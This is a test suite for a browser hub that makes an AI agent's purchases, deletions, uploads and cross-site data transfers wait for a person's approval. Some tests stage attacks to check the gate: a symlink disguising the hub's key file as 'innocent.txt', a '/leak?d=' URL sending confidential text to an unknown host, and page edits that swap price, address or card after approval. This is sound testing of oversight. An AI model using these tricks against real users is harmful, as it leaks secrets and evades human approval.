import { rmSync, symlinkSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { afterAll, afterEach, beforeAll, beforeEach, expect, test, vi } from 'vitest';
import { startRide, ticketIn, until, type Ride } from '../harness/ride.ts';
import { scratchFolder } from '../harness/util.ts';
import { openShop } from './shop.ts';

let ride: Ride;
let shop: ReturnType<typeof openShop>;
beforeAll(async () => {
  ride = await startRide();
  shop = openShop(ride.site);
});
beforeEach(() => void ride.site.requests.splice(0));
afterEach(async () => {
  vi.useRealTimers();
  await ride.call('stop', {});
  await ride.call('resume', {});
});
afterAll(() => ride.close());

const cards = () => ride.call('approvals_list', {});

async function askToBuy() {
  const page = await ride.open(shop.checkout());
  const asked = await ride.agent.ok('browser_click', { tab: page.tab, target: '#label' });
  expect(asked).toMatch(/needs_approval t_\w+/);
  return { ...page, asked };
}

test('a purchase waits for a person, shows what would be sent, and runs once', async () => {
  const { tab, asked } = await askToBuy();
  const again = await Promise.all([1, 2].map(() => ride.agent.ok('browser_click', { tab, target: '#label' })));
  expect(again.map(ticketIn)).toEqual([ticketIn(asked), ticketIn(asked)]);
  expect(await ride.agent.ok('browser_snapshot', { tab })).toContain('Teapot');
  expect(shop.orders()).toBe(0);
  expect(await cards()).toMatchObject([
    {
      agent: 'tester',
      device: 'laptop',
      site: 'shop.test',
      category: 'purchase',
      remember: ['hour'],
      pageWords: { target: 'Place order', around: expect.stringContaining('$20.00') },
    },
  ]);
  const card = await ride.approve();
  expect(card.values).toContainEqual({ label: 'Ship to', value: '1 High Street' });
  expect(JSON.stringify(card)).not.toContain('4111');

  expect((await ride.agent.settle(asked)).text).toContain('Order received');
  await expect(ride.call('approval_decide', { id: card.id, approve: true })).rejects.toMatchObject({
    code: 'no_such_approval',
  });
  expect(shop.orders()).toBe(1);
  const rows = (await ride.call('audit_query', { ticket: ticketIn(asked) })).reverse();
  expect(rows.map(({ kind, outcome }) => `${kind} ${outcome}`)).toEqual([
    'request allowed',
    'approval asked',
    'approval approved',
    'result ok',
  ]);
  expect(JSON.stringify(rows.at(-1)!.detail)).toMatch(/POST shop\.test:\d+\/order/);
});

test('identical requests made side by side share one card', async () => {
  const { tab } = await ride.open(shop.checkout());
  const replies = await Promise.all([1, 2, 3].map(() => ride.agent.ok('browser_click', { tab, target: 'button' })));
  expect(new Set(replies.map(ticketIn)).size).toBe(1);
  expect(await cards()).toHaveLength(1);
  await ride.approve();
  await ride.agent.settle(replies[0]!);
  expect(shop.orders()).toBe(1);
});

test.each([
  ['Deny', () => ride.deny('Too dear'), /^denied.*"Too dear"/],
  ['Stop', () => ride.call('stop', {}), /^stopped/],
  [
    'a change of price',
    async (evaluate: any) => (await evaluate('price.textContent = "$200.00"'), ride.approve()),
    /^approval_void/,
  ],
  [
    'a change of recipient',
    async (evaluate: any) => (await evaluate('document.forms[0].address.value = "9 Low Road"'), ride.approve()),
    /^approval_void/,
  ],
  [
    'a change of card',
    async (evaluate: any) => (await evaluate('document.forms[0].card.value = "5555555555554444"'), ride.approve()),
    /^approval_void/,
  ],
  [
    'a harmless new label',
    async (evaluate: any) => (
      await evaluate(
        'document.forms[0].card.remove(); label.textContent = "Back"; document.querySelector("button").onclick = () => fetch("/order", { method: "POST" }); document.querySelector("button").type = "button"',
      ),
      ride.approve()
    ),
    /^approval_void/,
  ],
  [
    'expiry',
    () => {
      vi.useFakeTimers({ toFake: ['Date'], now: Date.now() + 301_000 });
      ride.hub.approvals.sweep();
      vi.useRealTimers();
    },
    /^approval_expired/,
  ],
])('nothing is bought after %s', async (_case, happen, ending) => {
  const { asked, evaluate } = await askToBuy();
  await happen(evaluate);
  expect((await ride.agent.settle(asked)).text).toMatch(ending);
  expect(await cards()).toEqual([]);
  expect(shop.orders()).toBe(0);
});

test('an approval outlives a restart of the hub', async () => {
  const { asked } = await askToBuy();
  await ride.restartHub();
  await ride.approve();
  expect((await ride.agent.settle(asked)).text).toContain('Order received');
  expect(shop.orders()).toBe(1);
});

test('a batch stops at the gate, and says how far it got', async () => {
  const { tab } = await ride.open(shop.checkout());
  const steps = [
    { tool: 'browser_type', target: 'textbox "Ship to"', text: '2 Hill Lane' },
    { tool: 'click', target: 'button "Place order"' },
    { tool: 'browser_snapshot' },
  ];
  const reply = await ride.agent.ok('browser_batch', { tab, steps });
  expect(reply).toMatch(/^\S+ 1 of 3 steps done; steps from 3 on did not run\n1\..*\n2\. needs_approval t_/s);
  const again = await ride.agent.ok('browser_batch', { tab, steps });
  expect(again).toContain(`needs_approval ${ticketIn(reply)}\nNothing ran again`);
  await ride.approve();
  await ride.agent.settle(reply);
  expect(ride.site.received('/order').map(({ body }) => body)).toEqual([expect.stringContaining('2+Hill+Lane')]);
});

test('a grant covers one agent, category and site, lasts through a restart, and can be revoked', async () => {
  const html = `<button onclick="fetch('/act', { method: 'POST' })" id="delete">Delete project</button><button id="send">Send message</button>`;
  const { tab } = await ride.open(html, 'tool.test');
  const remove = (where = tab, agent = ride.agent) => agent.ok('browser_click', { tab: where, target: '#delete' });
  const asked = await remove();
  await ride.approve('always');
  await ride.agent.settle(asked);
  await ride.restartHub();
  await ride.untilLive();

  const other = await ride.addAgent('other');
  expect(await remove(tab, other)).toContain('needs_approval');
  await ride.deny();
  await ride.call('tab_release', { tab });
  expect(await remove()).not.toContain('needs_approval');
  expect(ride.site.received('/act')).toHaveLength(2);
  expect(await ride.agent.ok('browser_click', { tab, target: '#send' })).toContain('needs_approval');
  expect(await remove((await ride.open(html, 'elsewhere.test')).tab)).toContain('needs_approval');

  const [grant] = await ride.call('grants_list', {});
  expect(grant).toMatchObject({ agent: 'tester', site: 'tool.test', category: 'delete' });
  await ride.call('grant_revoke', { id: grant!.id });
  expect(await remove()).toContain('needs_approval');
  expect(ride.site.received('/act')).toHaveLength(2);
});

test('a purchase can never be allowed for always', async () => {
  await askToBuy();
  await expect(ride.approve('always')).rejects.toMatchObject({ code: 'cannot_remember' });
});

test('an agent set to refuse when unattended gets no card', async () => {
  const hasty = await ride.addAgent('hasty');
  await ride.call('agent_set_scope', { id: hasty.id, scope: { unattended: 'refuse' } });
  const tab = await ride.openAsPerson(shop.checkout(), true);
  expect(await hasty.error('browser_click', { tab, target: 'button' })).toMatch(/^nobody_to_approve/);
  expect(await cards()).toEqual([]);
});

test("an upload's card names the real file, and the hub's own files are refused", async () => {
  const folder = scratchFolder('upload');
  const { tab, evaluate } = await ride.open('<input type="file" aria-label="Attachment">');
  const upload = (path: string) => ride.agent.call('browser_file_upload', { tab, target: 'input', paths: [path] });
  symlinkSync(join(ride.home, 'hub.key'), join(folder, 'innocent.txt'));
  expect((await upload(join(folder, 'innocent.txt'))).text).toMatch(/^file_refused/);
  expect((await upload('notes.txt')).text).toMatch(/^invalid_path/);

  const path = join(folder, 'notes.txt');
  writeFileSync(path, 'shown');
  const swapped = await upload(path);
  writeFileSync(path, 'swapped since');
  expect((await ride.approve()).files).toEqual([path]);
  expect((await ride.agent.settle(swapped.text)).text).toMatch(/^approval_void/);
  expect(await evaluate('document.querySelector("input").files.length')).toBe(0);
  rmSync(folder, { recursive: true });
});

test('text read on one site asks before it goes to a site that is new to the person', async () => {
  const secret = 'The merger with Northwind closes on the ninth of March for forty million';
  const form = '<input aria-label="Note">';
  await ride.openAsPerson(ride.site.page(form, 'familiar.test'), true);
  await ride.open(`<p>${secret}</p>`, 'intranet.test');
  const leak = (host: string) =>
    ride.agent.ok('browser_tab_open', { url: ride.site.url(`/leak?d=${encodeURIComponent(secret)}`, host) });
  const type = async (host: string, text: string) =>
    ride.agent.ok('browser_type', { tab: (await ride.open(form, host)).tab, target: 'input', text });

  expect(await leak('stranger.test')).toContain('needs_approval');
  // Opening the site first does not make it one that the person knows.
  expect(await type('stranger.test', secret)).toContain('needs_approval');
  expect(await leak('stranger.test')).toContain('needs_approval');
  expect((await cards()).map(({ category, site }) => `${category} ${site}`)).toEqual([
    'carry stranger.test',
    'carry stranger.test',
  ]);
  expect(ride.site.received('/leak')).toEqual([]);

  expect(await type('stranger.test', 'green tea')).not.toContain('needs_approval');
  expect(await type('familiar.test', secret)).not.toContain('needs_approval');
});

test('Stop detaches the debugger, and a paused device refuses by itself', async () => {
  const { tab } = await ride.open('<button>Go</button>');
  await ride.agent.ok('browser_click', { tab, target: 'button' });
  const holdsDebugger = () =>
    ride.browser.inWorker(
      `chrome.tabs.query({}).then((tabs) => Promise.any(tabs.map(({ id }) => chrome.debugger.sendCommand({ tabId: id }, 'Page.getFrameTree')))).then(() => true, () => false)`,
    );
  expect(await holdsDebugger()).toBe(true);
  await ride.call('stop', {});
  await until('the debugger to detach', async () => !(await holdsDebugger()));
  await ride.call('resume', {});

  await ride.browser.open(`chrome-extension://${await ride.browser.extensionId()}/popup.html`, true);
  const pause = (paused: boolean) =>
    until('the popup', () =>
      ride.browser.evaluate(
        'popup.html',
        `chrome.runtime.sendMessage({ name: 'set_paused', input: { paused: ${paused} } })`,
      ),
    );
  await ride.restartHub(() => pause(true));
  const early = await ride.agent.call('browser_snapshot', { tab });
  expect(early.isError ? early.text : (await ride.agent.settle(early.text)).text).toMatch(/^device_paused/);
  await ride.untilLive();
  expect(await ride.agent.ok('browser_tabs')).toBe('No tabs.');
  await pause(false);
  await until('work to resume', () => ride.agent.ok('browser_snapshot', { tab }));
});
